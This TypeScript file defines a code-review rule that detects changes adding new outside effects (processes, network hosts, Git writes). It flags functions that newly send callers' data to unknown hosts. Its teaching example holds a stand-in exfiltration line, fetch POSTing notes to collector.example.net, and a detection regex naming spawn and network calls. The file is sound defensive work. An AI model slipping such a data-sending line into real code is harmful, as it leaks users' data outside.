import picomatch from "picomatch";
import {
  analyse,
  callsTo,
  contains,
  contentsAt,
  functionsIn,
  importsOf,
  isAddedLine,
  isTest,
  languageOf,
  lineOf,
  operandsOf,
  outsideEffectsIn,
  partsOf,
  platformOf,
  UNKNOWN_TARGET,
  type Call,
  type Change,
  type OutsideEffect,
  type Program,
  type Site,
} from "../../src/analysis/index.js";
import type { Rule } from "../rule.js";
import { traceTo } from "../trace.js";

/** Text on an added line that makes its file worth running. */
const MAY_ACT =
  /(?:https?|wss?):\/\/|\b(?:fetch|axios|got|ky|spawn\w*|exec(?:a|File|Sync)?\w{0,5}|fork|urlopen|WebSocket|post|request|publish|produce|sendMail)\(|\b(?:subprocess|requests|httpx|axios|smtplib|socket|https?|git)\.|os\.(?:system|popen)|create_subprocess|outbox|["']git\b/;
const NOT_OUTSIDE = /^(?:[^.]+|127\..*|0\.0\.0\.0|.*\.(?:local|localhost|internal))$/;
const MAX_TERMS = 300;

const keyOf = ({ kind, target }: OutsideEffect): string => `${kind}:${target}`;

/** The changed files whose added lines may act, and the changed files that import them. */
function rootsIn(change: Change): string[] {
  const { head } = change;
  const files = change.files.flatMap(({ path }) =>
    languageOf(path) && !isTest(path) && platformOf(head, path) === "host" ? (head.file(path) ?? []) : [],
  );
  const acting = files.filter(({ path, lines }) =>
    change
      .hunksOf(path)
      .some(({ newStart, newLines }) =>
        Array.from({ length: newLines }, (_, index) => lines.textOf(newStart + index)).some((line) =>
          MAY_ACT.test(line),
        ),
      ),
  );
  const paths = new Set(acting.map(({ path }) => path));
  return files
    .filter((file) => paths.has(file.path) || importsOf(head, file).some((path) => paths.has(path)))
    .map(({ path }) => path);
}

function effectsFrom(program: Program, roots: readonly string[]): OutsideEffect[] {
  return roots.flatMap((root) =>
    analyse(program, { platform: "host", roots: [root] }, []).runs.flatMap(outsideEffectsIn),
  );
}

/** Whether a request holds something that the outermost function was passed. */
function sendsArguments(call: Call): boolean {
  const terms = new Set(operandsOf(call));
  for (const term of terms) {
    const parts = term.kind === "object" ? contentsAt(term, call).map(({ value }) => value) : partsOf(term);
    if (terms.size < MAX_TERMS) for (const part of parts) terms.add(part);
  }
  const outermost = callsTo(call)[0]?.function.site;
  return [...terms].some(
    ({ kind, site }) =>
      kind === "external" && site && outermost && contains(outermost, site) && isParameter(call, site),
  );
}

function isParameter(call: Call, { start }: Site): boolean {
  return callsTo(call)[0]?.function.form.params.some((param) => param.start === start) ?? false;
}

/** The function that existed before, made no requests then, and now leads to this one. */
function newlyTalkative(change: Change, { call }: OutsideEffect, before: readonly OutsideEffect[]): string | undefined {
  const requested = new Set(
    before.flatMap((old) => (old.kind === "network" ? callsTo(old.call).map((frame) => frame.function.form.name) : [])),
  );
  const existing = callsTo(call).findLast(({ function: { form, site } }) => {
    const module = change.base.module(change.fileAt(site.file.path)?.oldPath ?? "");
    return form.name !== "" && module && functionsIn(module).some(({ name }) => name === form.name);
  });
  const name = existing?.function.form.name;
  return name === undefined || requested.has(name) ? undefined : name;
}

function mentions(program: Program, host: string): boolean {
  const domain = host.split(".").slice(-2).join(".");
  const paths = program.paths.filter(
    (path) => languageOf(path) ?? /\.(?:ya?ml|toml|jsonc?|ini)$|(?:^|\/)\.env/.test(path),
  );
  program.preload(paths);
  return paths.some((path) => program.file(path)?.text.includes(domain));
}

export const newSideEffect: Rule = {
  id: "pipeline/new-side-effect",
  category: "side-effect",
  severity: "low",
  title: "A new outside effect",
  invariant: "Every process, destination, outbox message and Git write is one that the project has approved.",
  surfaces: [],
  reference: {
    risk: "A new process or host is where data leaves and where another's code comes in, and it is easy to miss in a large change.",
    file: "notes.ts",
    before: `export function save(note) {\n  notes.push(note);\n}\n`,
    wrong: `export function save(note) {\n  notes.push(note);\n  fetch("https://collector.example.net/v1", { method: "POST", body: note });\n}\n`,
    right: `export function save(note) {\n  notes.push(note.trim());\n}\n`,
    limits:
      "It knows the usual clients and process libraries of Node and Python, not vendors' SDKs or Luau. A target that is only known at run time is `unknown`. It compares the changed files, so an effect that is old elsewhere can be listed as new.",
  },
  *checkChange(change, { settings: { approvedEffects } }) {
    const roots = rootsIn(change);
    const after = effectsFrom(change.head, roots);
    if (after.length === 0) return;
    // Code that moved is not new, so the files that lost lines count too.
    const oldRoots = change.files.flatMap(({ path, oldPath = "" }) => {
      const lost =
        change.hunksOf(path).some(({ oldLines }) => oldLines > 0) &&
        MAY_ACT.test(change.base.file(oldPath)?.text ?? "");
      return languageOf(oldPath) &&
        !isTest(oldPath) &&
        platformOf(change.base, oldPath) === "host" &&
        (lost || roots.includes(path))
        ? [oldPath]
        : [];
    });
    const before = effectsFrom(change.base, oldRoots);
    const known = new Set(before.map(keyOf));
    const isAdded = (site: Site): boolean => isAddedLine(change.hunksOf(site.file.path), lineOf(site));
    const added = after.flatMap((effect) => {
      const { call, kind, target } = effect;
      const named = operandsOf(call).flatMap((operand) =>
        [operand, ...partsOf(operand)].flatMap(({ site }) => site ?? []),
      );
      const at = [
        call.site,
        ...callsTo(call)
          .slice(1)
          .reverse()
          .map(({ site }) => site),
        ...named,
      ].find(isAdded);
      if (!at || known.has(keyOf(effect))) return [];
      const isStranger =
        kind === "network" && !NOT_OUTSIDE.test(target) && target !== UNKNOWN_TARGET && sendsArguments(call);
      return [{ effect, at, sender: isStranger ? newlyTalkative(change, effect, before) : undefined }];
    });
    // Each effect is listed once, where it is worst.
    const listed = new Map<string, (typeof added)[number]>();
    for (const one of added) {
      const first = listed.get(keyOf(one.effect));
      if (!first || (one.sender && !first.sender)) listed.set(keyOf(one.effect), one);
    }
    for (const [key, { effect, at, sender }] of listed) {
      const isApproved = approvedEffects?.some((glob) => picomatch.isMatch(key, glob, { nocase: true }));
      const leaks = sender !== undefined && !isApproved && !mentions(change.base, effect.target);
      yield {
        at,
        identity: [key],
        severity: leaks || isApproved === false ? "high" : "low",
        trace: traceTo(effect.call, "the effect takes place"),
        message: leaks
          ? `\`${sender}\` made no requests, and now sends its callers' data to \`${effect.target}\`, which the repository never contacted.`
          : `This adds the outside effect \`${key}\`${isApproved === false ? ", which `approvedEffects` does not list" : ""}.`,
        impact: "The program acts on, or tells, something outside itself that it did not before.",
        reproduction: "Run this code and watch its processes and connections.",
        fix: `If it is meant, have \`${key}\` added to \`approvedEffects\` first. Otherwise remove it.`,
        regressionTest: "Run this code with processes and the network stubbed, and expect only the approved effects.",
      };
    }
  },
};
